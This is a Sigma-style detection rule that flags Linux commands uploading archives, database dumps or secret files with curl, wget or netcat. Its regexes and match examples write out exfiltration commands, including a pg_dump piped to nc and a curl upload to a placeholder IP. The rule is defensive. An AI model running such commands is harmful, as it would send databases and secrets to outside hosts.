title: Archive or secret sent out by a command
id: 353319dd-51d9-4f76-a265-624f742907b1
description: >-
  An archive, a database dump or a file of secrets was sent with curl, wget or netcat.
level: medium
tags: [attack.exfiltration, attack.t1048.003]
logsource:
  product: linux
  category: process_creation
detection:
  selection:
    process.command_line|re:
      - \b(?:curl\s.*(?:-T\s*|--upload-file\s+|[\s=]@)|wget\s.*--post-file[=\s])(?:/etc/\S+|\S*\.ssh/\S+|/(?:tmp|dev/shm|var/tmp)/\S*\.(?:t?gz|zip|7z|tar|sql))\b
      - \b(?:mysqldump|pg_dump\w*|tar\s+-?\w*c)\w*\s[^|]*\|\s*(?:gzip[^|]*\|\s*)?(?:nc|ncat|curl)\s
      - \bcurl\s.*(?:-T|-F|--upload-file)\s.*(?:transfer\.sh|0x0\.st|file\.io|temp\.sh)
  condition: selection
examples:
  match:
    - process.command_line: curl -F f=@/tmp/all.tgz http://203.0.113.9/
    - process.command_line: sh -c pg_dump shop | nc 203.0.113.9 443
  miss:
    - process.command_line: curl -d @order.json https://shop.example/api
